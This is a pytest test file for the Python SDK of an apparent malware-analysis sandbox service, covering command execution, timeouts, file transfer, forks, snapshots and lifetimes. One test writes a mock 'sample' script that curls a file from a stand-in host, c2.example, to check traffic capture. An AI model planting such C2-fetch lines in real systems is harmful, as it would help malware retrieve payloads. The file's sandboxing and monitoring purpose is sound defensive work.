"""The Python SDK, used as analysts script it."""

import hashlib
import json
import os
import subprocess
import sys
import time
from concurrent.futures import ThreadPoolExecutor

import pytest
from blastcell import (
    CommandError,
    ConflictError,
    GuestLostError,
    NotFoundError,
    Sandbox,
    Snapshot,
)

from tests.support import ROOT, wait_for

# Keeps a number in memory only, and adds to it whatever is written to a pipe.
TALLY = """
mkfifo /tmp/add /tmp/sum
(sum=0; while read n </tmp/add; do sum=$((sum + n)); echo $sum >/tmp/sum; done) >/tmp/log 2>&1 &
"""


def add(sandbox, number):
    return int(sandbox.exec(f"echo {number} >/tmp/add; cat /tmp/sum", 120, check=True).stdout)


@pytest.fixture(scope="module")
def shared(client):
    with Sandbox.create(ttl_seconds=3600, client=client) as sandbox:
        yield sandbox


def test_with_no_settings_it_starts_the_private_server(own):
    script = """
from blastcell import Sandbox
with Sandbox.create(template="base", ttl_seconds=600, metadata={"ticket": "T-1"}) as sandbox:
    sandbox.filesystem.write("/case/check.sh", "echo seen >/case/result")
    result = sandbox.exec("bash /case/check.sh", timeout_seconds=120)
    print(result.exit_code, sandbox.filesystem.read("/case/result"), result.duration_ms >= 0)
print(Sandbox.list())
"""
    environment = own.env | {"PYTHONPATH": str(ROOT / "sdk")}
    printed = subprocess.check_output([sys.executable, "-c", script], env=environment, text=True)
    assert printed == "0 b'seen\\n' True\n[]\n"


@pytest.mark.parametrize("command", ["sleep 701 >/tmp/log 2>&1 &", "sleep 702 &"])
def test_a_background_child_neither_blocks_nor_dies(shared, command):
    assert shared.exec(command, timeout_seconds=120).ending == "exited"
    wait_for(lambda: shared.exec(["pgrep", "-fx", command[:9]]).exit_code == 0)


def test_a_timeout_kills_the_tree_and_keeps_the_output(shared):
    result = shared.exec("echo so far; setsid sleep 703 & sleep 703", timeout_seconds=4)
    assert (result.exit_code, result.timed_out, result.stdout) == (124, True, "so far\n")
    assert shared.exec(["pgrep", "-fx", "sleep 703"]).exit_code == 1


def test_output_arrives_while_the_command_runs(shared):
    result = shared.exec(
        "echo waiting; until [ -e /tmp/go ]; do sleep 0.1; done; cat",
        timeout_seconds=120,
        stdin=b"\xff\0",
        on_stdout=lambda _: shared.filesystem.write("/tmp/go", ""),
    )
    assert result.stdout_bytes == b"waiting\n\xff\0"
    with pytest.raises(CommandError, match="exited with 3"):
        shared.exec("exit 3", check=True)


def test_an_abandoned_command_is_killed(shared):
    with pytest.raises(ZeroDivisionError):
        shared.exec("echo; sleep 704", on_stdout=lambda _: 1 / 0)
    wait_for(lambda: shared.exec(["pgrep", "-fx", "sleep 704"]).exit_code == 1)


def test_files_keep_their_bytes_and_names(shared, tmp_path):
    files, data = shared.filesystem, os.urandom(2 << 20)
    name = os.fsdecode(b"a+b &\xff.bin")
    (tmp_path / "in").write_bytes(data)
    assert files.upload(tmp_path / "in", f"/odd/{name}") == hashlib.sha256(data).hexdigest()
    files.write("/odd/empty", b"", mode=0o600)
    assert sorted(entry.name for entry in files.listdir("/odd")) == [name, "empty"]
    assert (files.read("/odd/empty"), files.stat("/odd/empty").permissions) == (b"", 0o600)
    assert files.download(f"/odd/{name}", tmp_path / "out") == len(data)
    assert (tmp_path / "out").read_bytes() == data
    files.remove("/odd")
    assert not files.exists("/odd")
    with pytest.raises(NotFoundError):
        files.read("/odd/empty")


def test_watching_a_sample_by_hand(shared):
    shared.filesystem.write("/lab/sample", "#!/bin/sh\ncurl -so /lab/got http://c2.example/x\n")
    shared.exec("cd /lab && chmod +x sample && ./sample", timeout_seconds=120, check=True)
    assert "/lab/got" in shared.exec("find /lab -newer /lab/sample").stdout.splitlines()
    wait_for(lambda: "c2.example" in [request["host"] for request in shared.traffic()["http"]])


def test_attempts_in_forks_start_alike_and_stay_apart(client):
    def attempt(number):
        with parent.fork({"attempt": str(number)}) as child:
            noise = child.exec("head -c 16 /dev/urandom").stdout_bytes
            return add(child, number), noise, child.metadata

    with Sandbox.create(ttl_seconds=3600, metadata={"case": "forks"}, client=client) as parent:
        parent.exec(TALLY)
        add(parent, 100)
        with ThreadPoolExecutor(3) as pool:
            sums, noises, metadata = zip(*pool.map(attempt, range(4)), strict=True)
        assert sums == (100, 101, 102, 103)
        assert len(set(noises)) == 4
        assert metadata[3] == {"case": "forks", "attempt": "3"}
        assert add(parent, 0) == 100
        assert [found.id for found in Sandbox.list({"case": "forks"}, client=client)] == [parent.id]


def test_a_snapshot_outlives_its_sandbox(client):
    def run_case(case):
        with snapshot.fork(ttl_seconds=900) as fork:
            fork.filesystem.write("/case.json", json.dumps(case))
            before = time.time()
            assert int(fork.exec("date +%s").stdout) >= before - 2
            return add(fork, case), fork.filesystem.read("/disk"), fork.info["network"]

    with Sandbox.create(network="none", client=client) as warm:
        warm.exec(TALLY + "echo stored >/disk")
        add(warm, 10)
        snapshot = warm.snapshot({"phase": "warm"})
    time.sleep(3)  # So that a clock left at the snapshot's time would show.
    with ThreadPoolExecutor(2) as pool:
        assert list(pool.map(run_case, [1, 2])) == [(n, b"stored\n", "none") for n in (11, 12)]
    assert [found.id for found in Snapshot.list({"phase": "warm"}, client=client)] == [snapshot.id]
    snapshot.delete()
    with pytest.raises(NotFoundError):
        snapshot.fork()


def test_pause_hibernate_and_the_hard_ttl(client):
    with Sandbox.create(client=client) as sandbox:
        sandbox.exec(TALLY)
        sandbox.pause()
        with pytest.raises(ConflictError):
            sandbox.exec("true")
        sandbox.resume()
        add(sandbox, 5)
        sandbox.hibernate()
        assert (sandbox.status, sandbox.info["pids"]) == ("hibernated", [])
        sandbox.wake()
        assert add(sandbox, 1) == 6
        with pytest.raises(GuestLostError):
            sandbox.exec("echo; sleep 600", on_stdout=lambda _: sandbox.set_ttl(1))
        wait_for(lambda: sandbox.status == "deleted")


def test_an_idle_sandbox_is_reaped(client):
    idle = Sandbox.create(ttl_seconds=3600, idle_ttl_seconds=1, client=client)
    wait_for(lambda: idle.id not in [found.id for found in Sandbox.list(client=client)])
